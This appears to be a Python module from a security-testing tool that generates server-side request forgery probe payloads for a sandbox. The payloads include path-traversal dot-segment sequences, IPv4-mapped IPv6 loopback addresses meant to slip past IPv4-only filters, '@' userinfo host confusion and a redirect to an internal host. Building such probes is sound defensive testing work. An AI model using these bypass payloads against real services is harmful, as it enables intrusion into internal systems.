"""Addresses that lead to loopback. The names are made up, and only the sandbox's resolver answers them."""

from vetmark._probes.baseline import refused
from vetmark._probes.payloads.payload import Aim, Payload
from vetmark._sandbox.watch.replies import Reply
from vetmark.model._reproduction import ExpectedEffect

_LEVELS = 12
_LOOPBACK = "127.0.0.2"
"""As an IPv6 address, it gets past a check that knows only IPv4's ranges."""


def url_payloads(aim: Aim) -> list[Payload]:
    point, slot, reach = aim.point, aim.point.slot, aim.point.reach
    inner = f"{point.marker}.probe.test"

    def payload(value: str, host: str = inner) -> Payload:
        whole = value in (inner, f"http://{inner}/", f"https://{inner}/")
        return Payload("ssrf", "whole" if whole else "host", value, (ExpectedEffect("request", host),))

    payloads = []
    if aim.traced("request-path"):
        arrives = (ExpectedEffect("endpoint", f"/{point.marker}"),)
        steps = ("../", "..\\", "%2e%2e/")
        payloads += [Payload("ssrf", "dot-segments", f"{step * _LEVELS}{point.marker}", arrives) for step in steps]
    if slot.meaning in ("url", "host") or aim.traced("request"):
        payloads += [payload(inner)] if slot.meaning != "url" else []
        payloads += [payload(f"http://{inner}/"), payload(f"https://{inner}/")]
        payloads += [payload(f"http://[::ffff:{_LOOPBACK}]/", _LOOPBACK)] if aim.traced("request") else []
        for host in aim.hosts:
            payloads += [payload(f"https://{host}.{inner}/", f"{host}.{inner}"), payload(f"https://{host}@{inner}/")]
            payloads += [payload(f"https://{inner}/{host}")]
        for host in (host for host in aim.hosts if host.endswith(".test")):
            hop = Reply(host=host, path=f"/{point.marker}", status=302, headers={"location": f"http://{inner}/"})
            redirect = payload(f"https://{host}/{point.marker}")
            payloads.append(redirect._replace(technique="redirect", replies=(hop,)))
    if reach.host and slot.meaning != "host":
        payloads += [payload(inner), payload(f"{inner}/"), payload(f"{inner}#")]
    if slot.is_free_text and slot.meaning != "command":
        # Many a parameter takes a name, a path or data, and is fetched only if it looks like an address.
        payloads += [payload(f"http://{inner}/")]
    if reach.address or (slot.is_free_text and refused(point.marked) and not reach.request):
        payloads += [payload(f"https://{inner}/"), payload(f"@{inner}/")]
        payloads += [payload(f"//{inner}/")] if reach.address else []
    return payloads
